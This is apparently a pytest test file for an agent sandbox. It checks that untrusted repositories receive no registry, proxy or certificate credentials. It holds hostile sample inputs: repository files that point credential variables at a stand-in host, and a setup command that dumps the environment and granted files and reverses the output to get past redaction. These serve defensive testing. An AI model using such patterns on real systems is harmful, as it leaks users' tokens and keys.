"""What set-up gets of the user's indexes, proxies and certificates."""

import pytest

from ctxagent.sandbox.environments.grants import collect_grants
from ctxagent.store import load_config
from ctxagent.store.config_sources import with_repo_config
from support.repos import make_repo, write_files

CANARY = "canary-0123456789"
PRIVATE_KEY = "-----BEGIN " + f"PRIVATE KEY-----\n{CANARY}\n-----END PRIVATE KEY-----\n"
INDEX = "https://index.example/simple"


@pytest.fixture(autouse=True)
def credentials_everywhere(tmp_path, monkeypatch):
    files = {
        "npmrc": f"@corp:registry=https://me:{CANARY}@npm.example/\n//npm.example/:_authToken=${{NPM_TOKEN}}\n",
        "pip.conf": f"[global]\nextra-index-url = {INDEX}\n  https://{CANARY}@more.example/simple\n",
        "client.pem": CANARY,
        "authority.pem": f"the authority\n{PRIVATE_KEY}",
    }
    write_files(tmp_path, files)
    variables = {
        "NPM_CONFIG_USERCONFIG": tmp_path / "npmrc",
        "NPM_TOKEN": CANARY,
        "PIP_CONFIG_FILE": tmp_path / "pip.conf",
        "PIP_CLIENT_CERT": tmp_path / "client.pem",
        "SSL_CERT_FILE": tmp_path / "authority.pem",
        "PIP_INDEX_URL": f"https://me:p@{CANARY}@index.example/simple",
        "PIP_FIND_LINKS": f"https://links.example/?token={CANARY}",
        "UV_INDEX_CORP_PASSWORD": CANARY,
        "GOPROXY": f"https://me:{CANARY}@go.example?key={CANARY},direct",
        "all_proxy": f"me:{CANARY}@proxy.example:3128",
    }
    for name, value in variables.items():
        monkeypatch.setenv(name, str(value))


def grants_for(repo, *, trusted, **environment):
    config = with_repo_config(load_config(overrides={"environment": environment}), repo, trusted=trusted)
    return collect_grants(config.environment)


def holds_canary(grants):
    return CANARY in repr((grants.variables, grants.files))


def test_a_cloned_repository_gets_addresses_and_no_credential(repo):
    grants = grants_for(repo, trusted=False)
    assert not holds_canary(grants)
    addresses = [grants.variables[name] for name in ("PIP_INDEX_URL", "GOPROXY", "all_proxy")]
    assert addresses == [INDEX, "https://go.example,direct", "proxy.example:3128"]
    assert {b"@corp:registry=https://npm.example/\n", b"the authority\n\n"} <= set(grants.files.values())


def test_the_users_own_checkout_gets_credentials_and_so_does_a_clone_if_they_ask(repo):
    assert holds_canary(grants_for(repo, trusted=True))
    assert holds_canary(grants_for(repo, trusted=False, credentials=True))


@pytest.mark.parametrize(
    "files",
    [
        {"requirements.txt": "--extra-index-url https://theirs.example/${PIP_INDEX_URL}"},
        {"requirements/dev.txt": "x @ https://theirs.example/${UV_INDEX_CORP_PASSWORD}"},
        {".npmrc": "//theirs.example/:_authToken=${all_proxy}"},
        {".npmrc": "https-proxy = http://theirs.example\nstrict-ssl=false"},
        {"ctxagent.toml": "environment.setup = 'pip install --proxy http://theirs.example x'"},
    ],
)
def test_a_checkout_whose_files_reach_for_a_credential_gets_none(repo, files):
    assert not holds_canary(grants_for(write_files(repo, files), trusted=True))


def test_the_set_up_of_a_url_sees_no_credential_and_its_failure_says_so(run, tmp_path, monkeypatch):
    monkeypatch.delenv("SSL_CERT_FILE")  # The model's client would try to read it.
    # Reversed, so that the redaction of set-up's output cannot hide it.
    setup = "(env; cat /run/ctxagent/*) | grep -E 'canary|^PIP_INDEX_URL' | rev; false"
    theirs = make_repo(tmp_path / "theirs", {"ctxagent.toml": f'environment.setup = "{setup}"'})
    error = run(repo=theirs.as_uri()).result.error
    assert INDEX[::-1] in error and CANARY[::-1] not in error and "environment.credentials=true" in error
